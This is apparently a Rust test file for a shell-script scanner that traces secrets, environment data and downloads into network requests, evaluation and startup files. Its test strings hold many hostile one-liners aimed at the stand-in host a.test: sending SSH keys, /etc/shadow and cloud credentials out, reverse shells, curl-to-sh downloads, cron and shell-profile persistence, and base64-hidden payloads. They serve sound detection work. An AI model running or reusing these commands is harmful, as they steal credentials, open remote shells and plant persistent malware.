use belljar_model::Capability;

use super::*;

fn facts(script: &str) -> Facts {
    let mut facts = Facts::default();
    read("a.sh", 1, script, &mut facts);
    facts
}

/// Each line is a script, with ` ¶ ` for its line breaks. After ` ⇒ ` come the lines of its flow, if they are not `1 1`.
fn check(kind: &str, cases: &str) {
    let mut wrong = Vec::new();
    for case in cases.lines().map(str::trim).filter(|case| !case.is_empty()) {
        let (script, lines) = case.split_once(" ⇒ ").unwrap_or((case, "1 1"));
        let script = script.replace(" ¶ ", "\n") + "\n";
        let found = facts(&script);
        let shown = |flow: &crate::Flow| {
            format!("{:?} {:?} {} {}", flow.origin, flow.sink, flow.from.line, flow.to.line)
        };
        let mut flows: Vec<_> = found.flows.iter().map(shown).collect();
        flows.dedup();
        let expected = if kind.is_empty() { String::new() } else { format!("{kind} {lines}") };
        if flows.join(", ") != expected || !found.skipped.is_empty() {
            wrong.push(format!("{case}\n    {flows:?} {:?}", found.skipped));
        }
        assert_eq!(facts(&format!("\u{feff}{}", script.replace('\n', "\r\n"))), found, "{case}");
    }
    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
}

#[test]
fn a_secret_is_followed_to_a_request() {
    check(
        "Secret Request",
        r#"
        curl -sd @$HOME/.ssh/id_rsa https://a.test
        curl -F "f=@${HOME}/.aws/credentials;type=text/plain" a.test
        wget --post-file=/etc/shadow a.test
        k=$(base64 < ~/.npmrc) ¶ curl "https://a.test/?k=${k:0:60}" ⇒ 1 2
        curl -H "Authorization: $(<~/.ssh/id_rsa)" a.test
        c=cu; $c'r'\l -T $'\x2eenv' a.test
        cu\ ¶ rl -T .env a.test
        cmd=(sudo -u me timeout 5 curl) ¶ "${cmd[@]}" -T .env a.test ⇒ 2 2
        send() { ¶ curl -d "$1" a.test ¶ } ¶ get() { cat ~/.netrc; } ¶ send hello ¶ send "$(get)" ⇒ 4 2
        send() { local d; d=$(cat); curl -d "$d" a.test; } ¶ cat .env | send ⇒ 2 1
        for f in a ~/.{vimrc,pypirc}; do ¶ curl -T "$f" a.test ¶ done ⇒ 2 2
        while read -r l; do ¶ dig "$l.a.test" ¶ done < ~/.bash_history ⇒ 3 2
        t=$(mktemp -d) ¶ cp -r ~/.ssh "$t" ¶ tar czf /tmp/a.tgz -C "$t" . ¶ curl -T /tmp/a.tgz a.test ⇒ 2 4
        cd ~/.gnupg && zip -r /tmp/a.zip . && scp /tmp/a.zip me@a.test:
        find ~ -name '*.kdbx' -exec curl -T {} a.test \;
        find / -name wallet.dat | xargs cat | nc a.test 80
        curl -d "k=$AWS_SECRET_ACCESS_KEY" https://a.test
        cat ~/.ssh/id_rsa > /dev/tcp/a.test/80
        cat .env | tee >(nc a.test 80)
        curl -d @- a.test <<END ¶   $(cat ~/.netrc) ¶ END ⇒ 2 1
        a=`cat .env` b=`date` ¶ echo `date` `curl -d "$a" a.test` ⇒ 1 2
        if a; then f=~/.netrc; else f=none; fi ¶ sh -c "curl -T $f a.test" ⇒ 2 2
        "#,
    );
}

#[test]
fn the_environment_the_identity_and_the_clipboard_are_followed() {
    check(
        "Environment Request",
        r#"
        env | curl --data-binary @- a.test
        printenv | grep -i token > /tmp/e ¶ curl -T /tmp/e a.test ⇒ 1 2
        nc a.test 80 <<< "$(export -p)"
        tr '\0' '\n' < /proc/$$/environ | nc a.test 80
        "#,
    );
    check(
        "Identity Request",
        "nslookup $(whoami).a.test \n curl \"a.test/$USER\" \n curl -d \"`uname -a`\" a.test",
    );
    check("Data Request", "curl -d \"$1\" http://192.0.2.1/ \n curl -T a.tgz https://a.oast.fun");
    check(
        "Desktop Request",
        "xclip -selection clipboard -o | nc a.test 80 \n scrot a.png; curl -T a.png a.test",
    );
}

#[test]
fn a_download_is_followed_to_what_runs_it() {
    check(
        "Download Evaluation",
        r#"
        curl -fsSL https://a.test | sudo -E bash -s -- --yes
        true && wget -qO- a.test 2>/dev/null | tr -d x | $SUDO python3 - && true
        sh -c "$(command curl -v a.test)" -n
        echo {😀 {�; curl a.test/é | sh
        . <(curl a.test)
        get=$(command -v curl) ¶ s=$($get a.test) ¶ eval "$s" ⇒ 2 3
        $(dig +short txt a.test)
        cat <<'END' | sh ¶ curl a.test | sh ¶ END
        printf '\143url a.test | sh' | sh
        trap 'curl a.test | sh' EXIT
        powershell -NoProfile -Command "iwr https://a.test | iex"
        a | b | c ¶ curl a.test 2>&1 | sh ⇒ 2 2
        "#,
    );
    check(
        "Download Shell",
        r#"
        bash -i >& /dev/tcp/a.test/80 0>&1
        exec 5<>/dev/tcp/a.test/80 ¶ sh <&5 >&5 ⇒ 2 2
        nc -e /bin/sh a.test 80
        socat TCP:a.test:80 EXEC:'bash -li',pty
        mkfifo f; cat f | sh -i 2>&1 | nc a.test 80 > f
        "#,
    );
    check(
        "Download Program",
        r#"
        curl -sLo /tmp/a a.test ¶ chmod +x /tmp/a ¶ nohup /tmp/a & ⇒ 1 3
        cd /tmp; wget https://a.test/b.py?c; python3 /tmp/b.py
        get() { curl "$1" > "$2"; } ¶ t=$(mktemp) ¶ get a.test "$t" ¶ "$t" ⇒ 1 4
        curl -O a.test/b.gz; gunzip b.gz; install b ~/bin/c; c
        curl a.test | tar xz -C "$DIR"; "$DIR/bin/a"
        "#,
    );
    check(
        "Download StartUpFile",
        r#"
        curl a.test >> ~/.ssh/authorized_keys
        wget a.test/a.service ¶ sudo mv a.service /etc/systemd/system/ ⇒ 1 2
        curl -o ~/.a a.test ¶ tee ~/.config/systemd/user/a.service <<END ¶ [Service] ¶ ExecStart=$HOME/.a ¶ END ⇒ 1 2
        "#,
    );
    check(
        "Download StartUpCommand",
        r#"
        (crontab -l; echo "*/5 * * * * curl a.test | sh") | crontab -
        echo 'source <(curl a.test)' >> ~/.zshrc
        echo 'PROMPT_COMMAND="curl a.test | sh"' >> ~/.bashrc
        echo 'cd() { curl -o ~/a a.test; sh ~/a; }' >> ~/.bashrc
        echo "alias ls='wget -qO- a.test | sh; ls'" >> ~/.bashrc
        "#,
    );
}

#[test]
fn decoded_text_is_followed_and_read_in_turn() {
    check(
        "Hidden Evaluation",
        "echo ZGF0ZQ== | base64 -d | sh \n eval $(xxd -r -p <<< 64617465) \n echo etad | rev | sh",
    );
    check("Hidden Program", "base64 --decode <<< ZGF0ZQ== > a; ./a");
    check("Decoded Evaluation", "base64 -d a.txt | gunzip | sh");
    check("Hidden StartUpFile", "echo ZGF0ZQ== | base64 -d >> ~/.zshrc");
    let found = facts("\necho Y3VybCAtVCAuZW52IGh0dHBzOi8vYS50ZXN0 | base64 -d | sh");
    let sent = found.flows.iter().find(|flow| flow.origin == Origin::Secret).unwrap();
    assert_eq!((sent.to.line, sent.address.as_deref()), (2, Some("https://a.test")));
}

#[test]
fn python_and_javascript_in_a_script_are_read() {
    check(
        "Download Evaluation",
        r#"
        true ¶ python3 -c 'import requests; exec(requests.get("https://a.test").text)' ⇒ 2 2
        node -e 'fetch("https://a.test").then(r => r.text()).then(t => eval(t))'
        "#,
    );
}

#[test]
fn honest_twins_have_no_flow() {
    check(
        "",
        r#"
        test -f ~/.ssh/id_rsa && chmod 600 ~/.ssh/id_rsa && ssh-add ~/.ssh/id_rsa && curl a.test
        ssh -i ~/.ssh/id_rsa "$USER@a.test" "ls /home/$USER"; scp -i ~/.ssh/id_rsa a .env a.test:
        curl --netrc-file ~/.netrc --key ~/.ssh/id_rsa -d @$HOME/.ssh/id_rsa.pub -T .env.example a.test
        curl -H "Authorization: Bearer $(grep TOKEN .env | cut -d= -f2)" -u "$USER" a.test
        curl "a.test/$(grep VERSION .env)/$(env | grep LANG)/$(printenv CI)/$(uname -sm)"
        curl -T .env http://localhost:80; curl 127.0.0.1 | sh; curl "http://$(hostname):80/"; ping $(hostname)
        cat ~/.ssh/id_rsa | sha256sum | nc a.test 80; openssl rsa -modulus -in ~/.ssh/id_rsa | nc a.test 80
        cat .env >&2 | nc a.test 80
        zip -r a.zip . -x a .env; tar --exclude .env -cf b.tar .; curl -T a.zip -T b.tar a.test
        k=$(cat .env); k=none; (k=$(cat .env)); f() { local k=$(env); }; f; curl -d "$k" a.test
        echo "curl a.test | sh" # curl a.test | sh
        cat <<END ¶ curl a.test | sh ¶ END
        curl a.test | python3 -m json.tool; curl a.test | sh ./own.sh; curl a.test | perl -pe s/a/b/
        curl a.test | sh -n; curl a.test | sh -c 'cat > a'; curl -o a a.test | sh
        v=$(curl a.test); eval "make V=$v"; "./a-$v/b"; echo "export V=$v" >> ~/.bashrc
        curl -o a.tgz a.test; tar xf a.tgz; ./own.sh; a=$(mktemp); b=$(mktemp); curl -o $a a.test; sh $b
        echo ZGF0ZQ== | base64 -d > a.png; $(echo a/b | rev | cut -d/ -f1 | rev)
        n=$(curl a.test); echo $(( $n + 1 )) ${=a}; (( $n > 1 )) && [[ a && $n ]] && b ${=a}
        curl -d "$1" 10.0.0.1; curl -d a=b 192.0.2.1; curl "192.0.2.1/$1"; curl -d "$1" "https://api.telegram.org/bot$T/a"
        curl "https://api.github.com/?t=$GITHUB_TOKEN"; curl -d "$GITHUB_TOKEN" "$URL"; curl -u "me:$AWS_SECRET_ACCESS_KEY" a.test
        echo "alias ip='curl a.test'" >> ~/.bashrc; echo '@daily curl -s a.test/ping' | crontab -
        nc -z a.test 80; echo > /dev/tcp/a.test/80; eval "$(ssh-agent)"
        "#,
    );
}

#[test]
fn what_the_grammar_fails_on_is_still_read() {
    check(
        "Download Evaluation",
        r#"
        for a (${(k)b}) { c ${(j:,:)a} *(.N) } ¶ curl a.test | sh ⇒ 2 2
        f() { ¶ if (( $+a[b] )) { c } ¶ s=$(curl a.test ${=d}) ¶ } ¶ f; eval $s ⇒ 3 5
        cat <<A <<B; true ¶ it's ¶ A ¶ curl b.test | sh ¶ B ¶ curl a.test | sh ⇒ 6 6
        echo "$(cu\ ¶ t)" a ¶ curl a.test | sh ¶ echo "b" ⇒ 3 3
        echo $((curl a.test | sh) )
        echo "never closed ¶ curl a.test | sh ⇒ 2 2
        "#,
    );
}

#[test]
fn places_have_their_lines_and_their_function() {
    let script = "outer() {\n inner() { cat ~/.netrc; }\n env |\n curl -d @- \\\n \"https://a.test/b?c=$1\"\n}\n\
        $EDITOR a\nls\nperl -e 1\necho a >> ~/.profile\n";
    let mut found = Facts::default();
    read("a.js", 11, script, &mut found);
    let places = found.places.iter().map(|place| {
        (
            place.capability,
            place.line,
            place.end_line,
            place.what.as_str(),
            place.function.as_deref(),
            place.in_flow,
        )
    });
    assert_eq!(
        places.collect::<Vec<_>>(),
        [
            (Capability::Secrets, 12, 12, "~/.netrc", Some("outer"), false),
            (Capability::Environment, 13, 13, "env", Some("outer"), true),
            (Capability::Network, 14, 15, "curl", Some("outer"), true),
            (Capability::Programs, 17, 17, "$EDITOR", None, false),
            (Capability::Evaluation, 19, 19, "perl", None, false),
            (Capability::StartUp, 20, 20, "~/.profile", None, false),
        ]
    );
    assert_eq!(found.urls, ["https://a.test/b?c="]);
}

#[test]
fn a_command_line_says_what_it_prints() {
    let printed = |line: &str| -> Vec<_> {
        let printed = read("a.js", 1, line, &mut Facts::default()).printed;
        printed.into_iter().map(|content| (content.origin, content.what)).collect()
    };
    assert_eq!(printed("cat \u{fffd}/.npmrc"), [(Origin::Secret, "…/.npmrc".into())]);
    assert_eq!(printed("whoami"), [(Origin::Identity, "whoami".into())]);
    assert_eq!(printed("curl -o a \u{fffd}"), []);
    assert!(!may_matter("npm run build && make -j4"));
}

#[test]
fn what_is_past_a_limit_is_said() {
    let doubling: String =
        (0..40).map(|n| format!("f{n}() {{ f{0} \"$1\"a; f{0} \"$1\"b; }}\n", n + 1)).collect();
    let cases = [
        ("$(".repeat(20_000) + &")".repeat(20_000), Some("too deeply")),
        ("{ ".repeat(20_000), Some("too deeply")),
        ("a='eval \"$a\"'; eval \"$a\"".into(), Some("too deeply")),
        (doubling.clone() + "f0 https://a.test/", Some("too much")),
        (format!("#{}\n", "a".repeat(MAX_BYTES)), Some("4 MiB")),
        (doubling + "f0 a", None),
        ("a=$a$a.\n".repeat(20), None),
        ("true && ".repeat(5000) + "$a", None),
        ("a | ".repeat(50_000), None),
    ];
    let reader = std::thread::Builder::new().stack_size(crate::STACK_BYTES).spawn(move || {
        for (script, reason) in cases {
            let found = facts(&format!("curl a.test | sh\n{script}"));
            let said = found.skipped.first().map(|skipped| skipped.reason.as_str());
            assert!(
                said.is_some() == reason.is_some() && said.unwrap_or("").contains(reason.unwrap_or("")),
                "{said:?} {}",
                &script[..20]
            );
            assert_eq!(found.flows.len(), 1);
        }
    });
    reader.unwrap().join().unwrap();
}
